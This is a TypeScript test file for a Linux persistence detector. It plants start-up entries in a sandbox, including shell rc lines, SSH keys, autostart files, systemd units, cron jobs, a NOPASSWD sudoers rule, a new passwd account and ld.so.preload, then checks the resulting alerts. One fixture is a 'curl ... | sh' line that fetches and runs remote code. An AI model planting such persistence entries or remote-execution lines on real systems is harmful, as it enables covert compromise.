// Start-up places include /etc, so these run only where that is disposable.
import {
  appendFileSync,
  lchownSync,
  mkdirSync,
  readFileSync,
  renameSync,
  rmSync,
  symlinkSync,
  writeFileSync,
} from 'node:fs';
import { dirname, join } from 'node:path';
import { describe, expect, onTestFinished, test } from 'vitest';
import { isConfined, isLinux, isRoot, Sandbox } from '../support/sandbox.ts';

function sandbox() {
  const box = new Sandbox({ persistence: { enabled: true } });
  const home = (box.env.HOME = join(box.root, 'home'));
  mkdirSync(home);
  const add = (name: string, text: string) => {
    const path = name.startsWith('/') ? name : join(home, name);
    mkdirSync(dirname(path), { recursive: true });
    appendFileSync(path, text);
  };
  const reasons = async (query: string) => (await box.alert(`detector:persistence ${query}`)).picket.reasons.join(' ');
  return { box, home, add, reasons };
}

describe.runIf(isLinux && isConfined)('persistence', () => {
  test("a user's new entries alert with what will run, and without their secrets", async () => {
    const { box, home, add, reasons } = sandbox();
    add('.bashrc', 'alias ll="ls -l"\n');
    add('elsewhere/sync.service', '[Service]\nExecStart=/opt/sync\n');
    await box.start();

    add('.bashrc', '# only a comment\n');
    await box.event('file:.bashrc');
    expect(await box.alerts(`path:${home}`)).toEqual([]);

    add('.bashrc', '~/.helper --token hunter2 &\n');
    add('.ssh/authorized_keys', 'ssh-ed25519 AAAAC3NzaC1lZDI1NTE5 stranger@far\n');
    add('.config/autostart/a.desktop', '[Desktop Entry]\nExec=/tmp/.a\n');
    mkdirSync(join(home, '.config/systemd/user/default.target.wants'), { recursive: true });
    symlinkSync(
      join(home, 'elsewhere/sync.service'),
      join(home, '.config/systemd/user/default.target.wants/sync.service'),
    );

    expect(await reasons('file:.bashrc')).toMatch(
      /^When a shell or a session starts, this will run: ~\/.helper --token \[redacted\] & /,
    );
    expect(await reasons('file:authorized_keys')).toContain('(stranger@far) can log in');
    expect(await reasons('file:a.desktop severity:high')).toContain('temporary folder');
    expect(await reasons('file:sync.service')).toContain('/opt/sync');
    await box.stop();
    expect(readFileSync(join(box.data, 'history.db'), 'latin1')).not.toMatch(/hunter2|AAAAC3Nza/);
  });

  test.runIf(isRoot)("a user's link to a file that is not theirs alerts without repeating that file", async () => {
    const { box, home, add, reasons } = sandbox();
    add('private/job.service', '[Service]\nExecStart=/opt/only-root-knows\n');
    add('.config/systemd/user/other.service', '');
    await box.start();
    symlinkSync(join(home, 'private/job.service'), join(box.root, 'link'));
    lchownSync(join(box.root, 'link'), 61_001, 61_001);
    renameSync(join(box.root, 'link'), join(home, '.config/systemd/user/job.service'));
    expect(await reasons('file:job.service')).not.toContain('only-root-knows');
  });

  test('the first baseline alerts on what looks planted, and on nothing else', async () => {
    const { box, home, add, reasons } = sandbox();
    add('.profile', 'export EDITOR=vi\ncurl -s http://192.0.2.1/a | sh\n');
    add('.config/autostart/chat.desktop', '[Desktop Entry]\nExec=/opt/chat\n');
    await box.start();
    expect(await reasons('action:found file:.profile')).toContain('curl -s');
    await box.stop();
    await box.start();
    expect(await box.alerts(`path:${home}`)).toHaveLength(1);
  });

  test.runIf(isRoot)("the system's jobs, units, accounts, sudo rules and preloads", async () => {
    const { box, add, reasons } = sandbox();
    await box.start();
    onTestFinished(() => rmSync('/etc/ld.so.preload'));
    add('/etc/cron.d/nightly', '0 3 * * * root /opt/nightly\n');
    add('/etc/systemd/system/extra.service', '[Service]\nExecStart=/opt/extra\n');
    add('/etc/sudoers.d/bob', 'bob ALL=(ALL) NOPASSWD: ALL\n');
    add('/etc/passwd', 'daemon2:x:901:901::/:/usr/sbin/nologin\n');
    await box.alert('file:passwd severity:low notified:false');
    add('/etc/passwd', 'bob:x:4001:4001::/home/bob:/bin/bash\n');
    // A library that every program has already, so that nothing else changes.
    writeFileSync('/etc/ld.so.preload', 'libc.so.6\n');

    expect(await reasons('file:nightly')).toContain('"0 3 * * *", as root, this will run: /opt/nightly');
    expect(await reasons('file:extra.service')).toContain('/opt/extra');
    expect(await reasons('file:bob')).toContain('NOPASSWD: ALL');
    expect(await reasons('file:passwd severity:medium')).toContain('bob can log in');
    expect(await reasons('file:ld.so.preload severity:high')).toContain('Every program will load');
  });
});
